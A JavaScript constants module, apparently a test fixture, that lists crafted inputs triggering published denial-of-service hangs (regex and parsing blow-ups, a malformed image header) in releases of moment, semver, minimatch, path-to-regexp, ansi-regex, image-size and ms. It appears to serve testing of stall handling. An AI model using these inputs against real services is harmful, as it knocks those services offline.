export const SLOW_RANGE = `'>=1.2.3' + ' '.repeat(2e5) + '<1.3.0'`;

// Releases with published denial-of-service flaws. Names with `old-` are aliases, since Express needs newer ones.
export const STALLS = {
  moment: `library('('.repeat(2e5))`,
  semver: `new library.Range(${SLOW_RANGE})`,
  'old-minimatch': `library.braceExpand('{'.repeat(2e5))`,
  'old-path-to-regexp': `library('/:a-:b-:c').exec('/a' + '-a'.repeat(4000) + '/a')`,
  'ansi-regex': `library().test('\\x1b[' + ';'.repeat(2e5))`,
  'image-size': `library.imageSize(new Uint8Array([0, 0, 0, 0, ...Buffer.from('JXL ')]))`,
  'old-ms': `library('5'.repeat(2e5) + ' minutea')`,
};
